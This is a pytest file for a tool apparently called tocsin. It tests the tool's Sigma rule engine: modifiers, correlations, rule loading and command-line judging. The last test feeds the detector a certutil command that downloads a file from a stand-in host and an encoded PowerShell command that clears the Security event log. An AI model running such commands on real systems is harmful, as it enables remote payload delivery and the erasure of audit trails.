"""Sigma's semantics, as its specification gives them, through `--rules`."""

import json
import re
from datetime import UTC, datetime, timedelta

import pytest
import yaml

import tocsin
from tocsin.errors import TocsinError
from tocsin.rules import library
from tocsin.rules.commands import CommandJudge

ID = "0b7f6f0e-4f0c-4a57-9a3e-5a1c2d3e4f50"
SECURITY = {"product": "windows", "service": "security"}


def rule(detection, logsource=SECURITY, **more):
    detection = detection if "condition" in detection else {"selection": detection, "condition": "selection"}
    return {
        "title": "Mine",
        "author": "Someone",
        "level": "high",
        "logsource": logsource,
        "detection": detection,
    } | more


@pytest.fixture
def scan(tmp_path):
    def run(rules, *events):
        (tmp_path / "rules.yml").write_text(yaml.safe_dump_all(rules))
        records = []
        for number, fields in enumerate(events):
            time = datetime(2026, 3, 1, 8, tzinfo=UTC) + timedelta(seconds=fields.get("at", number))
            records.append({"EventID": 4800, "Channel": "Security", "TimeCreated": time.isoformat(), **fields})
        return tocsin.scan(tocsin.Source("log", json.dumps(records).encode()), rules=[tmp_path / "rules.yml"])

    return run


@pytest.mark.parametrize(
    ("key", "value", "matching", "other"),
    [
        ("A", "Abc", "aBC", "abcd"),
        ("A", "a?c*e", "abcde", "acde"),
        ("A", r"a\*", "a*", "ab"),
        ("A", "", "", "a"),
        ("A", 16, "0x10", "160"),
        ("A", True, True, 1),
        ("A", None, None, "a"),
        ("A", "ÄÖ*", "äöü", "ao"),
        ("A|contains", "b", "abc", "ac"),
        ("A|startswith", "b", "bc", "ab"),
        ("A|endswith", "b", "ab", "bZ"),
        ("A|contains|all", ["a", "c"], "abc", "ab"),
        ("A|cased", "Ab", "Ab", "ab"),
        ("A|contains|windash", " -f", "a /f", "a +f"),
        ("A|base64", "abc", "YWJj", "abc"),
        ("A|base64offset|contains", "secret", "eHNlY3JldHg=", "secret"),
        ("A|wide|base64offset|contains", "ping", "cABpAG4AZwA=", "cGluZw=="),
        ("A|re", r"^a\d+$", "a12", "A12"),
        ("A|re|i", "^a$", "A", "b"),
        ("A|re|m", "^b$", "a\nb", "ab"),
        ("A|re|s", "a.b", "a\nb", "ab"),
        ("A|cidr", ["10.0.0.0/8", "fe80::/10"], "::ffff:10.1.2.3", "110.1.2.3"),
        ("A|gt", 5, "6", "5"),
        ("A|gte", 5, "0x5", "x"),
        ("A|lt", 5, 4, 5),
        ("A|lte", 5, 5, 6),
        ("A|neq", "a", "b", "a"),
        ("A|exists", True, "", None),
        ("A|exists", False, None, ""),
        ("A|fieldref", "B", "BB", "bbb"),
        ("A|fieldref|startswith", "B", "bba", "abb"),
        ("A|fieldref|endswith", "B", "abb", "bba"),
        ("A|fieldref|contains", "B", "abba", "aba"),
        ("A|hour", 3, "2026-03-01T03:10:00Z", "2026-03-03T04:03:00Z"),
        ("A|hour|gt", 3, "2026-03-01T04:10:00Z", "2026-03-04T03:04:00Z"),
        ("A|expand", "%admins%", "bob", "eve"),
    ],
)
def test_each_modifier(scan, key, value, matching, other):
    rules = [rule({key: value}), {"vars": {"admins": ["ann", "bob"]}}]
    events = ({"B": "bb"} | ({} if each is None else {"A": each}) for each in (other, matching))
    (finding,) = scan(rules, *events).findings
    assert [(reason.where.record, "times" in reason.text) for reason in finding.reasons] == [(2, False)]


def test_keywords_search_every_field_and_a_reason_credits_the_rule(scan):
    detection = {"words": ["needle"], "known": {"B": "x"}, "condition": "words and not known"}
    (finding,) = scan([rule(detection, id=ID)], {"A": "a Needle", "B": "x"}, {"C": "needles"}).findings
    (reason,) = finding.reasons
    assert (reason.rule.title, reason.rule.id, reason.rule.author, reason.where.record) == ("Mine", ID, "Someone", 2)
    assert ID in reason.text and "Someone" in reason.text


def test_a_rule_for_sysmon_also_reads_the_security_log(scan):
    mine = rule(
        {"Image|endswith": r"\a.exe", "IntegrityLevel": "High"}, {"product": "windows", "category": "process_creation"}
    )
    start = {"EventID": 4688, "NewProcessId": 8, "NewProcessName": r"C:\Tools\a.exe", "MandatoryLabel": "S-1-16-12288"}
    assert scan([mine], start).findings[0].title == "a.exe: Mine"


@pytest.mark.parametrize(("level", "flagged"), [("informational", 0), ("medium", 0), ("high", 1), ("critical", 1)])
def test_a_hit_weighs_as_its_level(scan, level, flagged):
    assert len(scan([rule({"A": "a"}, level=level)], {"A": "a"}).findings) == flagged


def test_a_filter_also_reaches_a_built_in_rule(scan):
    excuse = {"rules": ["security-log-cleared"], "by": {"SubjectUserName": "backup"}, "condition": "not by"}
    rules = [{"title": "Backups", "logsource": SECURITY, "filter": excuse}]
    events = ({"EventID": 1102, "SubjectUserName": name} for name in ("backup", "ann"))
    assert [finding.entities.users for finding in scan(rules, *events).findings] == [["ann"]]


def steps(text):
    """ "a1@5" is an event of the type a with the value 1 at the second 5. A capital is another user's."""
    found = re.findall(r"(\w)(\d*)@(\d+)", text)
    return [{"A": kind.lower(), "V": value, "U": kind.isupper(), "at": int(at)} for kind, value, at in found]


@pytest.mark.parametrize(
    ("kind", "names", "condition", "matching", "other"),
    [
        ("event_count", "a", {"gte": 3}, "a@50 a@70 a@100", "a@0 a@30 A@40 a@70"),
        ("event_count", "a", {"lt": 2}, "a@0", "a@0 a@30"),
        ("value_count", "a", {"gte": 2, "field": "V"}, "a1@0 a2@9", "a1@0 a1@9"),
        ("value_sum", "a", {"gt": 5, "field": "V"}, "a3@0 a3@9", "a3@0 a3@99"),
        ("value_avg", "a", {"gt": 5, "field": "V"}, "a3@0 a9@9", "a9@0 a1@9"),
        ("value_median", "a", {"gt": 5, "field": "V"}, "a1@0 a6@1 a7@2", "a1@0 a2@1 a99@2"),
        ("value_percentile", "a", {"gt": 5, "field": "V", "percentile": 100}, "a1@0 a1@1 a6@2", "a1@0 a5@1"),
        ("temporal", "ab", None, "b@0 a@9", "b@0 a@99"),
        ("temporal_ordered", "ab", None, "b@0 a@5 b@9", "b@0 a@9"),
        ("temporal", "ab", "a and not b", "a@0", "a@0 b@9"),
    ],
)
def test_each_type_of_correlation(scan, kind, names, condition, matching, other):
    correlation = {"type": kind, "rules": list(names), "group-by": ["U"], "timespan": "1m"}
    correlation |= {"condition": condition} if condition else {}
    rules = [
        *(rule({"A": name}, name=name) for name in names),
        {"title": "Both", "level": "high", "correlation": correlation},
    ]
    assert [finding.title for finding in scan(rules, *steps(matching)).findings] == ["Both"]
    assert scan(rules, *steps(other)).findings == []


def test_rules_that_cannot_run_are_named_and_the_rest_run(scan):
    broken = [
        rule({"A|nonsense": "a"}, title="Odd modifier"),
        rule({"A": "a"}, {"product": "windows", "service": "nowhere"}, title="Odd source"),
        {
            "title": "Orphan",
            "correlation": {"type": "temporal", "rules": ["x", "y"], "group-by": ["A"], "timespan": "1m"},
        },
    ]
    report = scan([*broken, rule({"A": "a"}), rule({"A": "a"}, {"product": "linux"})], {"A": "a"})
    note = report.coverage[0].notes[-1]
    assert (len(report.findings), note.startswith("3 rules cannot run")) == (1, True)
    assert all(each["title"] in note for each in broken)


def test_a_changed_rule_is_compiled_again(scan):
    assert [len(scan([rule({"A": value})], {"A": "a"}).findings) for value in "aba"] == [1, 0, 1]


def test_yara_files_are_passed_over_and_other_mistakes_are_refused(tmp_path):
    with pytest.raises(TocsinError, match="holds no"):
        library.load([tmp_path])
    (tmp_path / "a.yar").write_text("rule a { condition: true }")
    assert library.load([tmp_path, tmp_path / "a.yar"]).rules == library.load().rules
    (tmp_path / "a.yml").write_text("title: [")
    with pytest.raises(TocsinError, match=r"a\.yml"):
        library.load([tmp_path])


def test_every_built_in_rule_runs_and_names_a_technique():
    rules = library.load()
    assert rules.failures == []
    assert [rule.id for rule in rules.rules if rule.points and not rule.attack] == []
    assert len({rule.id for rule in rules.rules}) == len(rules.rules)


def test_commands_are_judged_as_if_they_were_logged(tmp_path):
    mine = rule({"Image|endswith": r"\mine.exe"}, {"product": "windows", "category": "process_creation"})
    (tmp_path / "mine.yml").write_text(yaml.safe_dump(mine))
    encoded = "QwBsAGUAYQByAC0ARQB2AGUAbgB0AEwAbwBnACAAUwBlAGMAdQByAGkAdAB5AA=="
    texts = [
        "dir & echo \ud800",
        "",
        'cmd.exe /c "certutil -urlcache -f http://files.example.net/a a"',
        f"powershell -EncodedCommand {encoded}",
        "@echo off\nmine /x",
    ]
    judged = CommandJudge([tmp_path]).judge(texts)
    assert [each.is_flagged for each in judged] == [False, False, True, True, True]
    assert [each.hits[0].attack for each in judged[2:]] == [("T1105",), ("T1070.001",), ()]
    assert judged[4].hits[0].rule.author == "Someone"
